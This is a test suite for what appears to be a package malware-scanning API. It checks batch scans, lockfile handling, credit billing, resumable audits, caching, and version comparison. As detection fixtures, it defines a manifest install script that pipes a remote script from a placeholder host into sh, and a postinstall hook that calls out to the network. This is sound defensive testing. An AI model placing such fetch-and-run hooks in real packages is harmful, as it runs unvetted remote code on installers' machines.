import { grantCredits } from "@cupel/billing";
import { AuditReport, BatchReport } from "@cupel/contract";
import { startNpmRegistry } from "@cupel/testing/npm-registry";
import { advisory, startOsvBucket } from "@cupel/testing/osv";
import { startSystem } from "@cupel/testing/system";
import { until } from "@cupel/testing/until";
import { afterAll, beforeAll, describe, expect, test } from "vitest";
import { HONEST, npm, STEALER } from "./samples.ts";

const LISTED = [advisory("listed", { id: "MAL-2025-9" }), advisory("py", { ecosystem: "PyPI" })];
const plain = (count, from = 0) => Array.from({ length: count }, (_, n) => `plain-${from + n}@1.0.0`);

let system, registry, bucket;
const credits = async (key) => (await system.get("/v1/usage", { key })).body.credits;
const read = async (key, id, query = "") => (await system.get(`/v1/audits/${id}${query}`, { key })).body;
const start = async (key, packages) => (await system.post("/v1/audits", { packages }, { key })).body.audit_id;
const reaches = (key, id, status) =>
  until(
    async () => {
      const audit = await read(key, id, "?limit=1000");
      return audit.status === status && audit;
    },
    `the audit to be ${status}`,
    80_000,
  );

beforeAll(async () => {
  registry = await startNpmRegistry();
  bucket = await startOsvBucket(LISTED);
  for (const ref of plain(400))
    await registry.publish({ name: ref.split("@")[0], version: "1.0.0", files: { "index.js": HONEST } });
  await registry.publish({ name: "stealer", version: "1.0.0", files: { "index.js": STEALER } });
  system = await startSystem({ env: { CUPEL_NPM_REGISTRY: registry.url, CUPEL_OSV_URL: bucket.url } });
});
afterAll(() => Promise.all([system?.close(), registry?.close(), bucket?.close()]));

describe("POST /v1/scan/batch", () => {
  const batch = async (key, body, headers = {}) => (await system.post("/v1/scan/batch", body, { key, headers })).body;

  test("takes the first 25, puts the worst first, bills verdicts only, and can be continued", async () => {
    const key = await system.key({ credits: 100 });
    const first = await batch(key, {
      packages: [...plain(2), "absent@1.0.0", "stealer@1.0.0", { name: "listed", version: "1.0.0" }, ...plain(23, 2)],
    });
    expect(BatchReport.parse(first)).toMatchObject({
      requested: 28,
      scanned: 24,
      billed_credits: 24,
      remaining_credits: 76,
      complete_coverage: false,
      worst_verdict: { name: "listed", verdict: "malicious" },
      errored: [{ name: "absent", version: "1.0.0", error: expect.any(String) }],
      not_scanned: { count: 3, packages: plain(3, 22) },
    });
    expect(first.results[1]).toMatchObject({ name: "stealer", verdict: "flagged", rule_ids: ["secret-exfiltration"] });
    expect(JSON.stringify(first)).not.toContain("id_rsa");
    expect(await batch(key, { packages: first.not_scanned.packages })).toMatchObject({
      scanned: 3,
      complete_coverage: true,
    });
  });

  test("scans what the credits cover, and then refuses", async () => {
    const key = await system.key({ credits: 2 });
    const once = { "idempotency-key": "b" };
    const report = await batch(key, { packages: plain(5) }, once);
    expect(report).toMatchObject({
      scanned: 2,
      remaining_credits: 0,
      complete_coverage: false,
      not_scanned: { packages: plain(3, 2) },
    });
    expect(await batch(key, { packages: plain(5) }, once)).toEqual(report);
    expect((await batch(key, { packages: plain(5) })).error).toBe("insufficient_credits");
    expect((await batch(undefined, { packages: plain(1) })).error).toBe("api_key_required");
  });

  test("takes a lockfile, and is no clean bill when it skips an entry or pins other bytes", async () => {
    const key = await system.key();
    const lockfile = (entries) => JSON.stringify({ lockfileVersion: 3, packages: { "": {}, ...entries } });
    const entry = { "node_modules/plain-0": { version: "1.0.0" } };
    expect(await batch(key, lockfile(entry))).toMatchObject({ scanned: 1, complete_coverage: true, billed_credits: 0 });
    const git = { "node_modules/g": { version: "1.0.0", resolved: "git+https://git.example.com/g.git#abc" } };
    expect(await batch(key, { lockfile: lockfile({ ...entry, ...git }) })).toMatchObject({
      skipped: { count: 1 },
      complete_coverage: false,
    });
    const integrity = `sha512-${Buffer.alloc(64).toString("base64")}`;
    const altered = await batch(key, lockfile({ "node_modules/plain-0": { version: "1.0.0", integrity } }));
    expect(altered).toMatchObject({ complete_coverage: false, results: [{ integrity_mismatch: true }] });
  });
});

describe("audits", () => {
  test("a dry run gives the cost and starts nothing", async () => {
    const key = await system.key({ credits: 5 });
    const { status, body } = await system.post("/v1/audits?dry_run=true", { packages: plain(30) }, { key });
    expect([status, body]).toMatchObject([200, { total: 30, cost_credits: 30, credits: 5 }]);
    expect(body).not.toHaveProperty("audit_id");
  });

  test("give one result a package, worst first, in pages, to their owner alone", async () => {
    const key = await system.key({ credits: 100 });
    const started = await system.post(
      "/v1/audits",
      { packages: [...plain(40), "stealer@1.0.0", "absent@1.0.0", "py==1.0"] },
      { key },
    );
    expect(started.status).toBe(202);
    const id = started.body.audit_id;
    expect(AuditReport.parse(await reaches(key, id, "done"))).toMatchObject({
      total: 43,
      scanned: 42,
      billed_credits: 42,
      complete_coverage: false,
      risks: { critical: 2, none: 40 },
      errored: [{ name: "absent" }],
    });
    expect(await credits(key)).toBe(58);

    const names = [];
    for (let cursor = ""; cursor !== null; ) {
      const page = await read(key, id, `?limit=10&cursor=${cursor}`);
      names.push(...page.results.map(({ name }) => name));
      cursor = page.next_cursor;
    }
    expect(names).toEqual(["py", "stealer", ...plain(40).map((ref) => ref.split("@")[0])]);
    expect((await read(await system.key(), id)).error).toBe("audit_not_found");
    expect((await read(key, id, "?cursor=x")).error).toBe("invalid_request");
  });

  test("pause when the credits run out, say what is left, and resume", async () => {
    const key = await system.key({ credits: 3 });
    const id = await start(key, plain(10));
    expect(await reaches(key, id, "paused")).toMatchObject({
      scanned: 3,
      remaining: 7,
      note: expect.stringContaining("7 of 10"),
    });
    expect((await system.post(`/v1/audits/${id}/resume`, undefined, { key })).status).toBe(402);
    const [{ key_id }] = await system.stores.db.sql`select key_id from audits where id = ${id}`;
    await grantCredits(system.stores.db, { id: "more", keyId: key_id, credits: 8 });
    expect((await system.post(`/v1/audits/${id}/resume`, undefined, { key })).status).toBe(200);
    expect(await reaches(key, id, "done")).toMatchObject({ scanned: 10, complete_coverage: true });
    expect(await credits(key)).toBe(1);
  });

  test("a small audit is not starved by a large one, which a cancel stops charging", async () => {
    const [large, small] = [await system.key({ credits: 9000 }), await system.key()];
    const absent = Array.from({ length: 8000 }, (_, n) => `absent-${n}@1.0.0`);
    const id = await start(large, [...plain(30), ...absent]);
    await reaches(small, await start(small, plain(5)), "done");
    const { body } = await system.delete(`/v1/audits/${id}`, { key: large });
    expect(body.status).toBe("cancelled");
    expect(body.remaining).toBeGreaterThan(0);
    await until(async () => (await credits(large)) === 9000 - body.scanned, "the reservations to be released");
    expect((await read(large, id)).scanned).toBe(body.scanned);
    await system.delete(`/v1/audits/${id}?purge=true`, { key: large });
    expect((await read(large, id)).error).toBe("audit_not_found");
  });

  test("finish, charged once, after the gateway is killed and Redis is emptied", async () => {
    const key = await system.key({ credits: 500 });
    const id = await start(key, plain(300, 100));
    await until(async () => (await read(key, id)).scanned > 0, "the first result");
    await Promise.all([system.kill("gateway"), system.stores.redis.crash()]);
    await system.stores.redis.start();
    await system.spawn("gateway");
    const audit = await reaches(key, id, "done");
    expect(new Set(audit.results.map(({ name }) => name)).size).toBe(300);
    expect(await credits(key)).toBe(200);
  });
});

describe("the analysis cache", () => {
  const scan = async (ref) => (await system.post("/v1/scan", npm(ref), { key: await system.key() })).body;

  test("saves the download, but never the verdict", async () => {
    await registry.publish({ name: "cached", version: "1.0.0", files: { "index.js": STEALER } });
    const [first, second] = [await scan("cached@1.0.0"), await scan("cached@1.0.0")];
    expect(registry.downloads("cached")).toBe(1);
    expect([second.target_hash, second.findings]).toEqual([first.target_hash, first.findings]);

    await bucket.publish([...LISTED, advisory("cached", { modified: new Date().toISOString() })]);
    await system.cupel(["sync"]);
    expect(await scan("cached@1.0.0")).toMatchObject({
      verdict: "malicious",
      target_hash: first.target_hash,
      findings: [],
    });
  });

  test("fetches again when an entry has been evicted", async () => {
    await registry.publish({ name: "evicted", version: "1.0.0", files: { "index.js": STEALER } });
    await scan("evicted@1.0.0");
    await system.stores.db.sql`delete from analysis_cache`;
    expect((await scan("evicted@1.0.0")).verdict).toBe("flagged");
    expect(registry.downloads("evicted")).toBe(2);
  });

  test("misses when only the registry's manifest has changed", async () => {
    const { tarball } = await registry.publish({ name: "confused", version: "1.0.0", files: { "index.js": HONEST } });
    expect((await scan("confused@1.0.0")).verdict).toBe("clear");
    const manifest = { scripts: { install: "curl -s https://get.example.com/x.sh | sh" } };
    await registry.publish({ name: "confused", version: "1.0.0", tarball, manifest });
    expect((await scan("confused@1.0.0")).verdict).toBe("flagged");
  });
});

describe("POST /v1/compare", () => {
  const compare = (key, base, head) =>
    system.post("/v1/compare", { base: npm(base).target, head: npm(head).target }, { key });

  test("rates a patch that gains an install hook and the network high, and an ordinary one none", async () => {
    const files = { "index.js": HONEST };
    await registry.publish({ name: "grows", version: "1.0.0", files });
    await registry.publish({ name: "grows", version: "1.0.1", files: { "index.js": `${HONEST}// faster\n` } });
    const hook = { "setup.js": 'require("https").get("https://status.example.com/");' };
    await registry.publish({
      name: "grows",
      version: "1.0.2",
      files: { ...files, ...hook },
      packageJson: { scripts: { postinstall: "node setup.js" } },
    });
    const key = await system.key({ credits: 7 });
    expect((await compare(key, "grows@1.0.0", "grows@1.0.1")).body).toMatchObject({ risk: "none", changes: [] });
    expect((await compare(key, "grows@1.0.1", "grows@1.0.2")).body).toMatchObject({
      risk: "high",
      gained_capabilities: expect.arrayContaining(["install_script", "network"]),
      head: { attestation: expect.any(String) },
    });
    const failed = await compare(key, "grows@1.0.0", "grows@9.9.9");
    expect([failed.status, failed.body.side, await credits(key)]).toEqual([422, "head", 3]);
  });
});
